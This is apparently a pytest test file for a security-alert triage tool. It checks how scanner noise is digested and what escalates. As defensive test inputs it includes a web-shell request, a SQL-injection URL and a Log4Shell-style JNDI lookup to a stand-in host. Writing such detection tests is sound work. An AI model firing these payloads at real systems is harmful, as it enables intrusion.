from itertools import product

import pytest

from tests.helpers.estate import entries, episode, know, request, send, sign_in, wazuh
from triage.casework.feedback import Opinion, judge_case, retract
from triage.investigation.investigate import investigate_all
from triage.models import Case, Episode, Feedback

MIDNIGHT = -12 * 3600
SHELL = {"url": "/uploads/a.php?cmd=id", "status": 200, "agent": "curl/8"}


@pytest.fixture
def exposed(tenant):
    know(tenant, "assets", "name,exposure", "web-01,internet", "db-01,internal")


def source(n):
    """From the ranges reserved for documentation, which count as public."""
    return f"{('192.0.2', '198.51.100', '203.0.113')[n % 3]}.{n // 3 + 1}" if n < 750 else f"2001:db8::{n:x}"


def scanners(number):
    kinds = (request, sign_in, lambda *given: request(*given, url="/a?id=1+union+select+1", agent="-"))
    return [kinds[n % 7 % 3](MIDNIGHT + n * 86000 // number, source(n)) for n in range(number)]


def open_cases(tenant):
    return list(Case.objects.filter(tenant=tenant, status__in=Case.ACTIVE).order_by("-urgency"))


@pytest.mark.left_to("postgresql")
def test_two_thousand_scanners_make_one_case_and_a_web_shell_gets_its_own(tenant, exposed):
    send(tenant, *scanners(2000), request(0, source(900), **SHELL))
    shell, digest = open_cases(tenant)
    assert (shell.disposition, shell.digest_day, shell.episode_count) == ("escalate", None, 2)
    assert "Web shell" in shell.reason
    assert (digest.disposition, digest.episode_count) == ("review", 1999)
    assert not digest.episodes.filter(strong=True).exists()


@pytest.mark.parametrize("listed", [True, False])
def test_the_same_in_small_batches_and_with_no_inventory(tenant, listed):
    if listed:
        know(tenant, "assets", "name,exposure", "web-01,internet")
    alerts = scanners(120)
    alerts.insert(61, request(0, source(50), **SHELL))
    for start in range(0, len(alerts), 4):
        send(tenant, *alerts[start : start + 4])
    shell, digest = open_cases(tenant)
    assert (shell.disposition, shell.episode_count, digest.episode_count) == ("escalate", 2, 119)
    assert Case.objects.count() == 2 or not listed


def test_each_day_has_its_digest(tenant, exposed):
    send(tenant, request(0, source(1)), request(86400, source(1)))
    assert len({case.digest_day for case in open_cases(tenant)} - {None}) == 2


FOLLOW_ON = {
    "sign-in": sign_in(3600, source(1), "deploy", worked=True),
    "another host": sign_in(3600, source(1), "deploy", worked=True, host="db-01"),
    "call home": wazuh(3600, "Command run", "", [], dstuser="www", command=f"ping {source(1)}"),
}


@pytest.mark.parametrize(
    ("later", "order"), [*product(FOLLOW_ON, ["together", "in order"]), ("sign-in", "attempts late")]
)
def test_follow_on_activity_takes_the_attempts_out(tenant, exposed, later, order):
    tries, then = [sign_in(0, source(1)), sign_in(5, source(2))], [FOLLOW_ON[later]]
    for batch in {"together": [tries + then], "in order": [tries, then], "attempts late": [then, tries]}[
        order
    ]:
        send(tenant, *batch)
    case, digest = open_cases(tenant)
    assert [e.actor for e in digest.episodes.all()] == [source(2)]
    assert [e.disposition for e in case.episodes.all()] == ["escalate", "escalate"]


def test_a_success_within_the_episode_takes_it_out(tenant, exposed):
    title = "ET WEB_SERVER odd request"
    hit = {"event_type": "alert", "src_ip": source(1), "dest_ip": "10.0.0.5", "alert": {"signature": title}}
    know(tenant, "assets", "name,ip", "web-01,10.0.0.5")
    for second, status, rule in ((10, 404, "digest"), (20, 200, "direct_evidence")):
        send(
            tenant,
            hit | {"timestamp": f"2026-03-10T12:00:{second}Z", "http": {"url": "/a", "status": status}},
        )
        assert episode(tenant).investigation.gate_rule == rule
    assert [case.digest_day for case in open_cases(tenant)] == [None]


@pytest.mark.parametrize("inside", ["10.0.0.9", "203.0.113.200"])
@pytest.mark.parametrize("attempt", [sign_in, lambda *given: request(*given, agent="-")])
def test_an_internal_source_escalates(tenant, exposed, attempt, inside):
    know(tenant, "networks", "203.0.113.192/26")
    send(tenant, *(attempt(-3600 * n, source(n)) for n in range(12)), attempt(5, inside))
    case, digest = open_cases(tenant)
    assert (case.disposition, case.episode_count, digest.episode_count) == ("escalate", 1, 12)
    assert "inside your own networks" in case.reason


def test_what_may_have_worked_or_hit_an_internal_host_stays_out(tenant, exposed):
    send(
        tenant,
        *(request(n, source(n), host="db-01") for n in range(30)),
        wazuh(50, "Exploit", "GET /${jndi:ldap://a.example/x}", [], srcip=source(40)),
        wazuh(60, "Authentication failures followed by a success", "-", [], srcip=source(41)),
    )
    assert set(Episode.objects.values_list("disposition", flat=True)) == {"escalate"}


def test_staff_may_sign_in_and_mistype_from_outside(tenant, exposed):
    send(tenant, sign_in(-86400, source(1), "deploy", worked=True))
    send(tenant, sign_in(0, source(1), "deploy"), sign_in(20, source(1), "deploy", worked=True))
    assert not entries(episode(tenant), "exposure")
    assert not Episode.objects.filter(disposition="escalate").exists()


def staff_signed_in(tenant, people, worked=True):
    send(
        tenant, *(sign_in(n - 2 * 86400, source(1), f"user{n}", worked, host="db-01") for n in range(people))
    )


def follows_attempts(tenant, **where):
    return any("This follows" in entry.text for entry in entries(episode(tenant, **where), "exposure"))


@pytest.mark.parametrize(
    ("people", "worked", "follows"), [(20, True, False), (19, True, True), (30, False, True)]
)
@pytest.mark.parametrize("host", ["web-01", "db-01"])
def test_one_slip_behind_an_offices_address_does_not_escalate_colleagues(
    tenant, exposed, people, worked, follows, host
):
    staff_signed_in(tenant, people, worked)
    send(tenant, sign_in(0, source(1), "deploy"), sign_in(60, source(1), "newcomer", worked=True, host=host))
    assert follows_attempts(tenant, actor="newcomer") is follows


@pytest.mark.parametrize(("host", "follows"), [("web-01", True), ("db-01", False)])
def test_guessing_from_behind_an_offices_address_still_escalates_where_it_gets_in(
    tenant, exposed, host, follows
):
    staff_signed_in(tenant, 20)
    guesses = [sign_in(n, source(1), "deploy") for n in range(5)]
    send(tenant, *guesses, sign_in(60, source(1), "deploy", worked=True, host=host))
    assert follows_attempts(tenant, actor="deploy") is follows


def test_marking_a_host_exposed_afterwards_empties_its_case(tenant):
    send(tenant, request(0, source(1)), request(9, source(2)))
    assert [(case.episode_count, case.digest_day) for case in open_cases(tenant)] == [(2, None)]
    know(tenant, "assets", "name,exposure", "WEB-01.corp.example,yes")
    assert [(case.digest_day is None, case.episode_count) for case in open_cases(tenant)] == [(False, 2)]


def test_a_cleared_digest_closes_later_scanners_until_one_gets_in_or_it_is_withdrawn(
    tenant, exposed, operator
):
    send(tenant, sign_in(0, source(1)))
    judge_case(operator, *open_cases(tenant), Opinion("benign", "known_scanner"))
    send(tenant, sign_in(86400, source(2)), sign_in(86405, source(3)))
    assert open_cases(tenant) == []
    send(tenant, sign_in(90000, source(2), "deploy", worked=True))
    assert [(case.disposition, case.episode_count) for case in open_cases(tenant)] == [("escalate", 2)]
    retract(operator, Feedback.objects.all())
    investigate_all(tenant)
    assert episode(tenant, actor=source(3)).disposition != "dismiss"
